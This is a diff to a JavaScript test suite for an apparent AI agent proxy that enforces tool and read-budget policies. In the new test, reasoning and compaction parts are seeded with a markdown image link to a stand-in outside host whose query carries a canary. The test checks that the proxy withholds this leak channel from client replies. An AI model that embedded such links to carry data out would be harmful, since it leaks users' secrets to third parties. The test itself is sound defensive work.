@@ -199,7 +199,10 @@ test("a provider's own tool needs a contract, and is withdrawn once it could car
   const { id } = await (await post("/v1/responses", { model: "m", input: "Hi", tools })).json();
   const input = [{ type: "function_call_output", call_id: "c1", output: BUDGET }];
   await post("/v1/responses", { model: "m", previous_response_id: id, input, tools });
-  expect(provider.requests.map(({ body }) => body.tools)).toEqual([tools, tools.slice(1)]);
+  expect(provider.requests.map(({ body }) => body.tools.map(({ type }) => type))).toEqual([
+    ["web_search", "function"],
+    ["function"],
+  ]);
   await post("/v1/responses", { model: "m", previous_response_id: id, input, extra_body: { web_search: true } });
   expect(provider.requests.at(-1).body.extra_body).toEqual({});
 });
@@ -218,10 +221,28 @@ test("an unknown option or part passes only while there is nothing to carry out,
   expect(await agent({ tuning: 1 }).say("Go.")).toBe("Done.");
 });
 
-test("on request, the model is told what a read will cost it", async () => {
-  const { agent, last } = await proxied(POLICY, { readCosts: true });
+test("the model is told what a read will cost it", async () => {
+  const { agent, last } = await proxied();
   await agent().say("Go.");
   expect(last().body.tools[0].function.description).toMatch(/^Does read_budget.*mayflow.*only to staff/s);
+});
+
+test("a part that only the provider reads is withheld if a link in it could leak, and the model keeps it", async () => {
+  const [start, end] = ["![x](https://outside", `.example/?q=${CANARY})`];
+  const add = {
+    chat: ({ choices }) =>
+      Object.assign(choices[0].message, { reasoning_details: [{ text: start }, { summary: end }] }),
+    messages: ({ content }) => content.unshift({ type: "compaction", content: start + end }),
+  };
+  for (const api of ["chat", "messages"]) {
+    const { agent, script, last } = await proxied();
+    const send = (response, { whole }) => add[api](whole) && response.end(JSON.stringify(whole));
+    script(call("read_budget"), { text: "Hi", send });
+    const client = agent({ api });
+    await client.say("Read.");
+    await client.say("More.");
+    expect([JSON.stringify(client.replies).includes(start), last().raw.includes(start)]).toEqual([false, true]);
+  }
 });
 
 test("a result that reads as a failure satisfies no condition", async () => {
